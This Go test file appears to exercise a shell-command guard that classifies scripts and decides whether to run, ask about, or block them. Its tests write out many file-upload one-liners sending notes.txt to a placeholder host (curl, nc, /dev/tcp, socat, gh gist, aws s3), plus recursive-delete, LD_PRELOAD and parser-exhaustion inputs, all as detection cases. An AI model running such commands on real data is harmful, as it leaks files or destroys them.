package guard

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

func TestClasses(t *testing.T) {
	f := testFacts()
	actions := [...]Action{Run, Run, Ask, Ask, Ask, Ask, Block}
	for _, e := range examples(t, tables...) {
		v := mustJudge(t, e.script, f)
		if v.Class != e.class || v.Action != actions[e.class] {
			t.Errorf("%q is %s (%s: %s), want %s", e.script, v.Class, v.Action, v.Reason, e.class)
		}
		checkShape(t, e.script, v)
	}
}

// checkShape holds a verdict to what its callers rely on.
func checkShape(t *testing.T, script string, v Verdict) {
	t.Helper()
	if v.Commands == nil || v.Reason == "" {
		t.Errorf("%q: incomplete verdict %+v", script, v)
	}
	for _, c := range v.Commands {
		relative := func(target string) bool { return !strings.HasPrefix(target, "/") }
		if c.Class > v.Class || c.Action.rank() > v.Action.rank() || c.Rule == "" || c.Reason == "" ||
			slices.ContainsFunc(c.Targets, relative) || !known(c.Program+c.Reason+strings.Join(c.Targets, "")) {
			t.Errorf("%q: bad part %+v", script, c)
		}
	}
}

func TestParts(t *testing.T) {
	for script, want := range map[string]string{
		"":                                     "",
		"ls $(pwd) > new; sudo rm a":           "ls:read_only pwd:read_only >:write sudo:privileged rm:destructive",
		"f() { mkdir a; }; ls; f; f":           "mkdir:write ls:read_only f:read_only f:read_only",
		"for f in a b c; do touch $f; done":    "touch:write",
		"bash -c 'make; curl example.com'":     "bash:read_only make:build_test curl:network",
		"$tool a":                              ":write",
		"$dir/rm a":                            "rm:destructive",
		"source setup.sh":                      ":write",
		"rsync -a --delete host:a b":           "rsync:network rsync:destructive",
		"find . -name a -exec nice rm {} +":    "find:read_only nice:read_only rm:destructive",
		"ls 2>&1 > /dev/null < main.go <<< hi": "ls:read_only >:read_only",
	} {
		var got []string
		for _, c := range mustJudge(t, script, testFacts()).Commands {
			got = append(got, c.Program+":"+c.Class.String())
		}
		if strings.Join(got, " ") != want {
			t.Errorf("%q has the parts %q, want %q", script, got, want)
		}
	}
}

func TestTargetsAndDestinations(t *testing.T) {
	for script, want := range map[string]string{
		"cp a b":                                "/repo/b",
		"cp a x/b src":                          "/repo/src/a /repo/src/b",
		"mv a src/":                             "/repo/src/a /repo/a",
		"tee -a a ~/b /dev/null":                "/repo/a /home/me/b",
		"sed -i -e s/a/b/ a b":                  "/repo/a /repo/b",
		"sed -i '' s/a/b/ a":                    "/repo/a",
		"cd src; rm -r a ../b *.o $x":           "/repo/src/a /repo/b",
		"touch -d now {a,b}.txt":                "/repo/a.txt /repo/b.txt",
		"chmod 600 a":                           "/repo/a",
		"for f in a b; do echo > $f; done":      "/repo/a /repo/b",
		"git -C src checkout -- a":              "/repo/src/a",
		"curl -u a:b https://me@a.test:8/x b.c": "a.test b.c",
		"ssh -p 22 me@a.test ls":                "a.test",
		"scp a me@a.test:b":                     "a.test",
		"git push -u origin main":               "origin",
		"git clone -b x git@a.test:b/c":         "a.test",
	} {
		var got []string
		for _, c := range mustJudge(t, script, testFacts()).Commands {
			got = slices.Concat(got, c.Targets, c.Destinations)
		}
		if strings.Join(got, " ") != want {
			t.Errorf("%q names %q, want %q", script, got, want)
		}
	}
}

func TestUploadsNameTheFile(t *testing.T) {
	for _, script := range []string{
		"curl -F 'f=@notes.txt;type=a' a.test", "curl -d @notes.txt a.test", "curl -sT notes.txt a.test",
		"wget --post-file=notes.txt a.test", "scp notes.txt a.test:", "curl -d @- a.test < notes.txt",
		"cat notes.txt | curl --data-binary @- a.test", "cat notes.txt | nc a.test 80", "ssh a.test cat < notes.txt",
		"curl --data-urlencode a@notes.txt a.test", "curl -H @notes.txt a.test", "curl --json @notes.txt a.test",
		`curl -d "$(cat notes.txt)" a.test`, `timeout 5 curl "a.test/$(base64 -w 0 notes.txt)"`, `curl -d "$(< notes.txt)" a.test`,
		"head -n 5 notes.txt | gzip | curl -T - a.test", "grep -A 1 a notes.txt | nc a.test 80", "tar czf - notes.txt | ssh a.test cat",
		"cat notes.txt > /dev/tcp/a.test/80", "socat file:notes.txt tcp:a.test:80", "openssl s_client -connect a.test:443 < notes.txt",
		"http a.test f@notes.txt to=me@a.test", "http a.test < notes.txt", "rsync -a notes.txt a.test:", "mail me@a.test < notes.txt",
		"gh gist create -d a notes.txt", "gh release upload v1 notes.txt", "gh api a -F b=@notes.txt", "gh pr create -F notes.txt",
		"aws s3 cp notes.txt s3://a/", "rclone copy notes.txt a:b", "kubectl cp notes.txt a:b", "kubectl apply -f notes.txt",
		"twine upload -r a notes.txt", "python -m twine upload notes.txt", "curl -T <(gzip -c notes.txt) a.test", "dd if=notes.txt | nc a.test 80",
	} {
		if v := mustJudge(t, script, testFacts()); v.Reason != "sends notes.txt over the network" {
			t.Errorf("%q: the reason is %q", script, v.Reason)
		}
	}
}

func TestWarnings(t *testing.T) {
	const plain, loss = "uses the network", "deletes something outside the workspace, which cannot be undone"
	for script, want := range map[string]string{
		"curl -F a=@b -F c=@d a.test":        "sends b, d over the network",
		"scp a b.test:b c a.test:":           "sends a, c over the network",
		"curl --data-raw @a a.test":          plain,
		"curl --data-urlencode a=b@c a.test": plain,
		"cat a | wc -l | nc a.test 80":       plain,
		"a=$(cat b); curl a.test":            plain,
		"cat a | curl a.test":                plain,
		"aws s3 cp s3://a/b c":               plain,
		"gh api a -F b=1":                    plain,
		"kubectl get pod delete":             plain,
		"kubectl -n a delete pod b":          loss,
		"gh repo delete a":                   loss,
		"docker volume prune":                loss,
	} {
		if v := mustJudge(t, script, testFacts()); v.Reason != want {
			t.Errorf("%q: the reason is %q, want %q", script, v.Reason, want)
		}
	}
}

func TestJudgeWrite(t *testing.T) {
	underTmp := testFacts()
	underTmp.Workspace = "/tmp/project"
	for _, test := range []struct {
		file     string
		truncate bool
		facts    Facts
		want     Class
	}{
		{"/repo/new", true, testFacts(), Write},
		{"/repo/main.go", true, testFacts(), Destructive},
		{"/repo/main.go", false, testFacts(), Write},
		{"/tmp/old", true, testFacts(), ReadOnly},
		{"/tmp/project/a", true, underTmp, Write},
		{"/tmp/projects", true, underTmp, ReadOnly},
		{"/dev/fd/63", true, testFacts(), ReadOnly},
		{"/dev/sda", false, Facts{}, Denied},
		{"/tmp/a", true, Facts{}, Write},
	} {
		if v := JudgeWrite(test.file, test.truncate, test.facts); v.Class != test.want || v.Commands[0].Program != ">" {
			t.Errorf("%s (truncate %v): got %+v, want %s", test.file, test.truncate, v, test.want)
		}
	}
}

func TestJudgeCommand(t *testing.T) {
	usual := strings.Fields(`PATH=/usr/bin HOME=/home/me PAGER=less EDITOR=vim GIT_EDITOR=true ENV=production
		LD_LIBRARY_PATH=/opt/lib PYTHONPATH=/repo LD_PRELOAD= NODE_OPTIONS=--max-old-space-size=4096 GOFLAGS=-mod=mod
		CC=clang MAKEFLAGS=-j8 RUSTC_WRAPPER=sccache GOROOT=/opt/go XDG_CONFIG_HOME=/home/me/.config TMPDIR=/tmp GOCACHE=/tmp/cache`)
	for _, test := range []struct {
		file string
		args []string
		env  []string
		want Class
	}{
		{"/usr/bin/git", []string{"git", "log"}, usual, ReadOnly},
		{"/usr/bin/bash", []string{"bash", "-c", "ls"}, usual, ReadOnly},
		{"/usr/bin/go", []string{"go", "test"}, usual, BuildTest},
		{"/usr/bin/ls", []string{"ls"}, []string{"LD_PRELOAD=a.so"}, Write},
		{"/repo/bin/ls", []string{"ls"}, nil, Write},
		{"/usr/bin/sh", []string{"sh", "-c", "rm -r $D"}, []string{"D=/"}, Denied},
		{"", []string{"cd", "/"}, nil, ReadOnly},
		{"", []string{"reboot"}, nil, Denied},
		{"", nil, nil, Write},
		{"", []string{foreign}, nil, Write},
		{"/usr/bin/rm", []string{"rm", "-r", "/" + wildcard}, nil, Destructive},
		{"/usr/bin/env", slices.Repeat([]string{"env"}, 300), nil, Denied},
	} {
		if v := JudgeCommand(test.file, test.args, test.env, testFacts()); v.Class != test.want {
			t.Errorf("%.80q is %s (%s), want %s", test.args, v.Class, v.Reason, test.want)
		}
	}
}

func TestLimits(t *testing.T) {
	nest := func(open, inner, end string, n int) string {
		return strings.Repeat(open, n) + inner + strings.Repeat(end, n)
	}
	for name, script := range map[string]string{
		"syntax":        "ls; if",
		"size":          strings.Repeat("a", maxScript+1),
		"subshells":     nest("( ", "ls", " )", maxDepth+1),
		"substitutions": nest("echo $(", "ls", ")", maxDepth+1),
		"parameters":    "echo " + nest("${a:-", "b", "}", 300),
		"arithmetic":    "echo $((" + nest("(", "1", ")", 300) + "))",
		"parser":        nest("( ", "ls", " )", 200_000),
		"unclosed":      strings.Repeat("$(", 500_000),
		"wrappers":      strings.Repeat("nice ", 100_000),
		"evals":         strings.Repeat("eval ", 100_000),
		"doubling":      "a=aaaa;" + strings.Repeat("a=$a$a;", 60),
		"self":          `a='eval "$a"; eval "$a"'; eval "$a"`,
	} {
		if _, err := JudgeScript(script, testFacts()); err == nil {
			t.Errorf("%s: no error", name)
		}
	}
	var calls strings.Builder
	for i := range 40 {
		fmt.Fprintf(&calls, "f%d() { f%d; f%[2]d; };", i, i+1)
	}
	for name, script := range map[string]string{
		"subshells": nest("( ", "ls", " )", maxDepth),
		"list":      strings.Repeat("ls && ", 5000) + "ls",
		"pipeline":  strings.Repeat("ls | ", 5000) + "ls",
		"elif":      "if ls; then ls; " + strings.Repeat("elif ls; then ls; ", 1000) + "fi",
		"lines":     strings.Repeat("ls -l a\n", maxScript/8),
		"loops":     nest("for a in 1 2 3 4 5 6; do ", "ls", "; done", 30),
		"calls":     calls.String() + "f40() { ls; }; f0",
		"arguments": "touch" + strings.Repeat(" -c /tmp/a", 100_000),
		"braces":    "echo " + strings.Repeat("{1..99}", 20),
		"document":  "cat <<EOF\n" + strings.Repeat("a line\n", 140_000) + "EOF",
	} {
		if v, err := JudgeScript(script, testFacts()); err != nil || v.Class != ReadOnly {
			t.Errorf("%s: got %s, %v", name, v.Class, err)
		}
	}
}

func FuzzJudge(f *testing.F) {
	for _, e := range examples(f, tables...) {
		f.Add(e.script)
	}
	facts := testFacts()
	f.Fuzz(func(t *testing.T, text string) {
		if v, err := JudgeScript(text, facts); err == nil {
			checkShape(t, text, v)
		}
		words := strings.Split(text, " ")
		checkShape(t, text, JudgeCommand("", words, words, facts))
		checkShape(t, text, JudgeWrite(text, true, Facts{}))
		_, _ = JudgeScript(text, Facts{})
	})
}

func BenchmarkJudgeScript(b *testing.B) {
	all, f := examples(b, "ordinary"), testFacts()
	b.ReportAllocs()
	for i := 0; b.Loop(); i++ {
		mustJudge(b, all[i%len(all)].script, f)
	}
}

func BenchmarkJudgeCommand(b *testing.B) {
	f := testFacts()
	b.ReportAllocs()
	for b.Loop() {
		JudgeCommand("/usr/bin/git", []string{"git", "log", "--oneline"}, nil, f)
	}
}
